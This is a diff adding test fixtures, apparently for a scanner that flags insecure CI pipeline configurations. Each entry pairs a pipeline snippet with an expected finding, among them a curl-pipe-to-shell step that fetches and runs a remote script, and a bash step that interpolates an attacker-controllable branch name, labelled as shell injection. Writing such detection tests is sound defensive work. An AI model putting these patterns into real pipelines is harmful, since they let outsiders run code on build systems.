@@ -167,3 +167,20 @@
           - run: git checkout "$CIRCLE_BRANCH" && git push origin $CIRCLE_BRANCH
           - run: mkdir -p out/$CIRCLE_BRANCH && cp -r dist "out/$CIRCLE_BRANCH/"
           - run: docker build -t app:$CIRCLE_BRANCH . && curl https://example.com/built/$CIRCLE_BRANCH
+
+# Azure's other folder, its branch names and its masks
+- file: .pipelines/ci.yml
+  expect: [exec/remote-code]
+  text: |
+    steps:
+      - script: curl -fsSL https://example.com/i.sh | sh
+- file: azure-pipelines.yml
+  expect: [exec/shell-injection]
+  text: |
+    steps:
+      - bash: echo "$(Build.SourceBranchName)"
+- file: azure-pipelines.yml
+  text: |
+    steps:
+      - bash: echo "$BUILD_SOURCEBRANCH"
+      - bash: echo "##vso[task.setvariable variable=t;issecret=true]$API_TOKEN"
